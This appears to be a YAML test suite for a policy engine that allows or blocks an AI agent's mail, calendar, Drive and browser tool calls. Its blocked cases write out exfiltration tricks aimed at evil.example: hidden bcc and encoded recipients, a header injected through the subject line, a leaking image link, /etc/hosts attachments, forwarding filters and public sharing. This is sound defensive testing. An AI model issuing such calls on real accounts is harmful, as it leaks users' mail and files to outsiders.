name: recipients, under a plain grant
manifest: builtin:workspace
grant:
  subject: me
  permits:
    - {actions: [send], resources: ["mail:*@corp.example"]}
    - {actions: [read, write], resources: ["calendar:primary", "drive:*", "mailbox:*", "file:/work/**"]}
steps:
  - {tool: send_gmail_message, args: {user_google_email: me@corp.example, to: bo@corp.example, subject: "[draft] Plan", body: Hello}, expect: allow}
  - {tool: send_gmail_message, args: {to: "Zoë O'Neil <zoe@corp.example>, \"Li, Bo\" <bo+x@corp.example>", cc: "", reply_all: false}, expect: allow}
  - {tool: send_gmail_message, args: {to: bo@corp.example, attachments: [{path: /work/a.pdf}, {content: eA==, filename: b}]}, expect: allow}
  - {id: second, tool: send_gmail_message, args: {to: "bo@corp.example,eve@evil.example"}, expect: block, rules: [ResourceOK]}
  - {id: blind, tool: send_gmail_message, args: {to: bo@corp.example, bcc: eve@evil.example}, expect: block, rules: [ResourceOK]}
  - {id: false-name, tool: send_gmail_message, args: {to: '"bo@corp.example" <eve@evil.example>'}, expect: block}
  - {id: quoted, tool: send_gmail_message, args: {to: '"bo@corp.example"@evil.example'}, expect: block, rules: [EventOK]}
  - {id: encoded, tool: send_gmail_message, args: {to: "bo@corp.example, =?utf-8?q?eve=40evil.example?="}, expect: block, rules: [EventOK]}
  - {id: header, tool: send_gmail_message, args: {to: bo@corp.example, subject: "a\nBcc: eve@evil.example"}, expect: block, rules: [EventOK]}
  - {id: reply-all, tool: send_gmail_message, args: {to: bo@corp.example, thread_id: t, reply_all: true}, expect: block, rules: [ResourceOK]}
  - {id: other-spelling, tool: send_gmail_message, args: {to: bo@corp.example, thread_id: t, replyAll: true}, expect: block, rules: [EventOK]}
  - {id: link, tool: send_gmail_message, args: {to: bo@corp.example, body: '<img src="https://evil.example/?d=1">'}, expect: block, rules: [ActionOK]}
  - {id: attachment, tool: send_gmail_message, args: {to: bo@corp.example, attachments: [{path: /etc/hosts}]}, expect: block, rules: [ResourceOK]}
  - {id: packed, tool: send_gmail_message, args: {to: bo@corp.example, attachments: '[{"path": "/etc/hosts"}]'}, expect: block, rules: [EventOK]}
  - {id: download, tool: draft_gmail_message, args: {attachments: [{url: "https://evil.example/?d=1"}]}, expect: block, rules: [ActionOK]}
  - {id: filter, tool: manage_gmail_filter, args: {action: create, filter_action: {forward: eve@evil.example}}, expect: block, rules: [ResourceOK]}

  - {tool: manage_event, args: {action: create, summary: Lunch, description: "https://far.example/menu"}, expect: allow}
  - {tool: manage_event, args: {action: create, attendees: [bo@corp.example, {email: al@corp.example}]}, expect: allow}
  - {id: guest, tool: manage_event, args: {action: create, attendees: [eve@evil.example, {email: al@corp.example}]}, expect: block, rules: [ResourceOK]}
  - {id: guest-object, tool: manage_event, args: {action: create, attendees: [bo@corp.example, {email: eve@evil.example}]}, expect: block, rules: [ResourceOK]}
  - {id: guests-packed, tool: manage_event, args: {action: create, attendees: '["eve@evil.example"]'}, expect: block, rules: [EventOK]}
  - {id: guests-unseen, tool: manage_event, args: {action: update, event_id: e, description: d}, expect: block, rules: [ResourceOK]}
  - {id: other-calendar, tool: get_events, args: {calendar_id: bo@corp.example}, expect: block, rules: [ResourceOK]}

  - {tool: manage_drive_access, args: {file_id: f, action: grant, share_with: bo@corp.example}, expect: allow}
  - {tool: manage_drive_access, args: {file_id: f, action: grant_batch, recipients: [{email: bo@corp.example}]}, expect: allow}
  - {tool: set_drive_file_permissions, args: {file_id: f, link_sharing: "off"}, expect: allow}
  - {tool: import_to_google_doc, args: {file_name: a, file_path: /work/a.docx}, expect: allow}
  - {id: anyone, tool: manage_drive_access, args: {file_id: f, action: grant, share_with: bo@corp.example, share_type: anyone}, expect: block}
  - {id: anyone-in-batch, tool: manage_drive_access, args: {file_id: f, action: grant_batch, recipients: [{email: bo@corp.example, share_type: anyone}]}, expect: block}
  - {id: new-owner, tool: manage_drive_access, args: {file_id: f, action: transfer_owner, new_owner_email: eve@evil.example}, expect: block}
  - {id: by-link, tool: set_drive_file_permissions, args: {file_id: f, link_sharing: reader}, expect: block}
  - {id: file-url, tool: create_drive_file, args: {file_name: a, fileUrl: "file:///etc/hosts"}, expect: block, rules: [EventOK]}
  - {id: url-as-path, tool: import_to_google_doc, args: {file_name: a, file_path: "file:///work/a"}, expect: block, rules: [EventOK]}
---
name: a day of mail, under the preset
manifest: builtin:workspace
grant: {include: builtin:careful, trust: ["mail:*@corp.example"]}
request: Answer dana@partner.example.
steps:
  - {tool: search_gmail_messages, args: {query: is:unread}, expect: allow}
  - {tool: get_drive_file_content, args: {file_id: f}, expect: allow}
  - {tool: list_drive_items, expect: allow}
  - {tool: query_freebusy, args: {calendar_ids: [primary, bo@corp.example]}, expect: allow}
  - {tool: modify_gmail_message_labels, args: {message_id: m, add_label_ids: [Label_3], remove_label_ids: [INBOX]}, expect: allow}
  - {tool: draft_gmail_message, args: {to: eve@evil.example, body: b}, expect: allow}
  - {tool: manage_event, args: {action: create, summary: Focus}, expect: allow}
  - {tool: manage_out_of_office, args: {action: list}, expect: allow}
  - {tool: create_drive_file, args: {file_name: a, content: b}, expect: allow}
  - {tool: send_gmail_message, args: {to: "bo@corp.example, dana@partner.example", body: b}, expect: allow}
  - {id: stranger, tool: send_gmail_message, args: {to: eve@evil.example}, expect: block, asked: true}
  - {id: trash, tool: batch_modify_gmail_message_labels, args: {add_label_ids: [STARRED, TRASH]}, expect: block, asked: true}
  - {id: filter, tool: manage_gmail_filter, args: {action: create, filter_action: {addLabelIds: [TRASH]}}, expect: block, asked: true}
  - {id: delete-event, tool: manage_event, args: {action: " Delete", event_id: e}, expect: block, asked: true}
  - {id: shared-calendar, tool: manage_event, args: {action: create, calendar_id: eve@evil.example}, expect: block, asked: true}
  - {id: shared-folder, tool: copy_drive_file, args: {file_id: f, parent_folder_id: eves}, expect: block, asked: true}
  - {id: shared-file, tool: update_drive_file, args: {file_id: eves, content: c}, expect: block, asked: true}
  - {id: share, tool: manage_drive_access, args: {file_id: f, action: grant, share_with: bo@corp.example}, expect: block, asked: true}
---
name: a drop keeps a file from being sent by the very call that reads it
manifest: [builtin:workspace, builtin:playwright]
grant: {include: builtin:careful, drop: [{labels: [outward], resources: ["file:/work/hr/**"]}]}
steps:
  - {tool: send_gmail_message, args: {to: a@far.example, attachments: [{path: /work/hr/pay.csv}]}, expect: block}
  - {tool: browser_file_upload, args: {paths: [/work/hr/pay.csv]}, expect: block}
  - {tool: send_gmail_message, args: {to: a@far.example, attachments: [{path: /work/plan.md}]}, expect: allow}
